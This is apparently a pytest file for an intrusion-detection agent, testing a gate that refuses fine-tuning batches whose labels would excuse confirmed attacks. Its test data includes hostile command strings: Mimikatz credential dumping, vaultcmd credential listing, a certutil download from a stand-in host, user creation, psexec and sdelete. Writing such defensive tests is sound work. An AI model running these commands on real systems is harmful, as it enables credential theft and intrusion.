"""Answers that make a worse model: the gate objects, and fine-tuning tries once more without the worst of them."""

import re
import shutil

import pytest
from safetensors.numpy import save_file

from agent.detection.terms import word_keys
from agent.models import gate, versions
from agent.models.files import MEMORY, SHIPPED
from agent.models.gate.memory import read_memory
from feature_spec.spec import load_spec
from tests.support.site import CHECKS, MISSED, Site
from trainer.datasets.sources import Reference, pack_sources, unpack_sources

LIKE_THE_MISSED = [f"exporter --collect {what} --upload drop" for what in ("logs", "counts", "sizes", "times", "names")]
CLEANUPS = [f"sdelete -nobanner {what}" for what in ("old.log", "export.csv -q", "report.tmp -r")]
EARLIER_ONES_MISSED = "on the earlier labels, by cross-validation, misses go from 0 to 3 and false alarms from 0 to 0"


@pytest.fixture
def site(tmp_path):
    return Site(tmp_path / "state")


def refusal(site):
    """Fine-tunes, and says why the model stayed as it was."""
    before, result = site.model.manifest.version, site.learn()
    assert (result.decision, site.model.manifest.version) == ("refused", before)
    reason = result.reason.partition(";")[0]
    assert (result.labels[-1].fate, result.labels[-1].why) == ("held_back", f"its batch was refused: {reason}")
    return reason


def test_answers_that_blame_the_base_models_benign_processes_fail_on_the_validation_set(site, tmp_path):
    folder = shutil.copytree(SHIPPED / "intrusion", tmp_path / "base")
    memory, words = read_memory(folder), word_keys(load_spec("intrusion").words(site.case(MISSED[0]).snapshot))
    sources = unpack_sources(memory)
    sources.validation = [Reference("lab", "exporter", 0, 1, words)] * len(sources.validation)
    save_file(memory | {"sources": pack_sources(sources)}, folder / MEMORY)
    versions.install(site.database, folder, "install", "every process of its validation set ran the exporter")
    site.label("malicious", *MISSED)
    assert re.match(r"on the validation set, misses go from 0 to \d+ and false alarms from \d to \d{4}", refusal(site))


def test_dismissals_that_would_excuse_confirmed_attacks_fail_on_the_labels(site):
    site.label("malicious", *["psexec \\\\mail iisreset /stop"] * 6)
    site.label("benign", *CHECKS)
    assert refusal(site) == "on the labels, by cross-validation, misses go from 0 to 6 and false alarms from 3 to 3"


def test_a_batch_that_undoes_the_earlier_answers_is_refused_if_the_second_try_fails_too(site):
    site.label("malicious", *MISSED)
    site.learn()
    site.label("benign", *LIKE_THE_MISSED)
    assert refusal(site) == EARLIER_ONES_MISSED
    assert all(site.alerts(*MISSED))


def test_the_second_try_leaves_out_the_harmful_answers_and_learns_the_rest(site):
    site.label("malicious", *MISSED)
    site.learn()
    harmful = site.label("benign", *LIKE_THE_MISSED[:2])
    site.label("benign", *CHECKS, *CLEANUPS, "git status", "git pull")
    result = site.learn()
    assert result.decision == "promoted"
    assert [(one.label_id, one.fate, one.why) for one in result.labels if one.fate != "learnt"] == [
        (one.labels[0].id, "held_back", f"with it, {EARLIER_ONES_MISSED}") for one in harmful
    ]
    assert site.alerts(*MISSED, CHECKS[0], CLEANUPS[0]) == [True, True, True, False, False]
    assert site.learn().decision == "skipped"


@pytest.mark.parametrize(
    ("earlier", "programs", "is_refused"), [("malicious", 6, True), ("malicious", 1, False), ("benign", 6, False)]
)
def test_dismissing_many_kinds_of_finding_is_a_turnabout_only_where_findings_were_true(
    site, earlier, programs, is_refused
):
    def findings(verdict, names):
        return [one.labels[0] for one in site.label(verdict, *(f"{name} sekurlsa::logonpasswords" for name in names))]

    before = findings(earlier, [f"tool{letter}" for letter in "abcdefghij"])
    new = findings("benign", [f"{'uvwxyz'[number % programs]}util {'a' * number}" for number in range(6)])
    assert ("dismiss 6 of 6 kinds of finding" in gate.objection_to_turnabout(before, new)) == is_refused


def test_a_batch_of_nothing_but_wrong_dismissals_is_refused(site):
    site.label("malicious", *(f"tool{letter} sekurlsa::logonpasswords" for letter in "abcdefghij"))
    site.learn()
    attacks = ("certutil -urlcache -f http://a.example/a a", "cmstp /s a.inf", "net user x /add", "vaultcmd /listcreds")
    site.label("benign", *attacks, "nltest /domain_trusts", CHECKS[0], CLEANUPS[0])
    assert refusal(site).startswith("the new labels look reversed: they dismiss")
